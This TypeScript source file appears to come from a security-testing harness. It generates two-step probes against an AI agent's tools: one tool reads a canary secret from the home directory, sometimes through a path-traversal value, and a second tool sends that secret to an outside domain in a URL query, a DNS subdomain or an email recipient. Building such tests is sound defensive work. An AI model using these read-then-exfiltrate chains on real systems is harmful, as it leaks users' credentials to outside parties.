/** The two-step attack: read a secret with one tool, and send it with another. */
import { posix } from 'node:path';
import { HOME_SECRETS, PATHS, PUBLIC_DOMAIN } from '../../common/layout.js';
import { callIdFor, markerFor } from '../../common/markers.js';
import type { Setup, SideCall } from '../../events/jobs/job.js';
import { CANARY } from '../../events/evidence/redact.js';
import { buildCall, holdsPayload } from '../calls/build-call.js';
import type { CallTemplate } from '../calls/call-template.js';
import { entryId, type Probe } from '../plan.js';
import type { InjectionPoint, Profile } from '../profile.js';
import { argumentName } from '../tools/roles.js';
import type { Case } from '../schema.js';
import { inScope } from './fit.js';
import { payloadValues } from './placeholders.js';

/** The worker fills it in with what the first step captured. */
const LOOT = '{{loot}}';
const CAPTURE = { loot: `${CANARY.prefix}[0-9a-f]{${CANARY.length - CANARY.prefix.length}}` };
const MOST_READS = 6;

interface Way {
  id: string;
  /** By slot name. */
  payloads(outside: string): Record<string, string>;
}

export function bindChain(item: Case, profiles: Profile[], setup: Setup): Probe[] {
  const own = profiles.filter(({ lab }) => !lab);
  const reads = readsOf(own, setup).slice(0, MOST_READS);
  if (reads.length === 0) return [];
  return own
    .filter(({ tool }) => inScope(item, tool.name) && !tool.settings.allow.includes('exec'))
    .flatMap((profile) =>
      profile.points
        .filter(({ primary }) => primary)
        .flatMap((point) =>
          waysOut(profile, point).map((way) =>
            chainProbe(item, { profile, point, way, reads }, setup),
          ),
        ),
    );
}

/** The calls that may hand the model a secret, likeliest first. */
function readsOf(profiles: Profile[], setup: Setup): SideCall[] {
  const workspace = setup.workspace.path;
  const secret = posix.join(PATHS.home, HOME_SECRETS[0]);
  const read = (
    { tool }: Profile,
    template: CallTemplate,
    payloads?: Record<string, string>,
  ): SideCall => {
    const { call } = buildCall(tool, template, callIdFor(`read ${tool.name}`), workspace, payloads);
    return { tool: tool.name, arguments: call.arguments, capture: CAPTURE, attack: true };
  };
  const leaking = profiles
    .filter(({ returnsSecret }) => returnsSecret)
    .map((profile) => read(profile, profile.base));
  const byPath = profiles
    .toSorted((a, b) => readerRank(b) - readerRank(a))
    .flatMap((profile) =>
      profile.points
        .filter(({ primary }) => primary)
        .flatMap(({ slot, places }) => {
          // A tool that also takes new paths writes, and would destroy what it was to read.
          const place = places.some(({ shape }) => shape === 'new')
            ? undefined
            : places.find(({ shape }) => shape === 'file');
          if (!place) return [];
          const { inside, top } = payloadValues({ marker: '', benign: '', place }, setup);
          return [secret, `${inside}${top}${secret}`].map((path) =>
            read(profile, place.template, { [slot.name]: path }),
          );
        }),
    );
  return [...leaking, ...byPath];
}

function readerRank({ tool }: Profile): number {
  return (
    Number(tool.settings.allow.includes('read')) * 2 + Number(/read|cat|open|get/i.test(tool.name))
  );
}

function waysOut(profile: Profile, { slot, roles, bareHost, mail }: InjectionPoint): Way[] {
  if (mail === 'recipient') {
    const texts = profile.points.filter((other) => other.mail === 'message');
    const message = Object.fromEntries(texts.map((other) => [other.slot.name, LOOT]));
    return [
      { id: 'mail', payloads: (outside) => ({ ...message, [slot.name]: `someone@${outside}` }) },
    ];
  }
  if (!roles.includes('url')) return [];
  const scheme = bareHost ? '' : 'https://';
  return [
    { id: 'url', payloads: (outside) => ({ [slot.name]: `${scheme}${outside}/?q=${LOOT}` }) },
    { id: 'host-name', payloads: (outside) => ({ [slot.name]: `${scheme}${LOOT}.${outside}` }) },
  ];
}

function chainProbe(
  item: Case,
  {
    profile,
    point,
    way,
    reads,
  }: { profile: Profile; point: InjectionPoint; way: Way; reads: SideCall[] },
  setup: Setup,
): Probe {
  const argument = argumentName(point.slot);
  const id = entryId(
    item.id,
    profile.tool.name,
    argument,
    way.id + (point.branch && `@${point.branch}`),
  );
  const callId = callIdFor(id);
  const make: Probe['make'] = () => {
    const payloads = way.payloads(`${markerFor(callId)}.${PUBLIC_DOMAIN}`);
    const { call } = buildCall(
      profile.tool,
      point.template,
      callId,
      setup.workspace.path,
      payloads,
    );
    const readers = [...new Set(reads.map(({ tool }) => tool))].join(' or ');
    const text = `a secret read with ${readers}, in ${payloads[point.slot.name]}`;
    return {
      call: { ...call, before: [...reads, ...(call.before ?? [])] },
      input: { text, marker: markerFor(callId), usual: point.usual },
      payloads: Object.values(payloads).filter((payload) =>
        holdsPayload(call, point.template, payload),
      ),
    };
  };
  return {
    id,
    case: item,
    tool: profile.tool.name,
    argument,
    profile,
    point,
    alone: true,
    make,
  };
}
